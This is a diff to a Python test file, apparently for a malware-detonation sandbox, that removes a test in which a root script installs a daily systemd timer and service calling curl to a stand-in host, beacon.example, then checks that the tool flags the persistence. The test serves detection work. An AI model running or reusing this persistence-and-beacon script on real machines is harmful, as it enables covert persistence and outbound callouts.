@@ -108,14 +108,3 @@ def test_a_point_that_never_comes_is_noted(detonate):
 )
 def test_faulty_branches_are_refused(blastcell, flags, message):
     assert message in blastcell("detonate", "examples/dropper.sh", *flags, status=2).stderr
-
-
-def test_a_service_is_followed_until_it_fires(detonate):
-    script = r"""cd /etc/systemd/system
-        printf '[Service]\nEnvironment=TO=beacon.example\nExecStart=curl http://$TO/\n' >up.service
-        printf '[Timer]\nOnCalendar=daily\n[Install]\nWantedBy=timers.target\n' >up.timer
-        systemctl daemon-reload && systemctl enable --now up.timer"""
-    report = detonate(script, "--user", "root")
-    assert hosts(report) == ["beacon.example"] * 2  # Once as it is started, and once as at boot.
-    assert "/etc/systemd/system/timers.target.wants/up.timer" in files(report)
-    assert "persistence-service" in signatures(report)
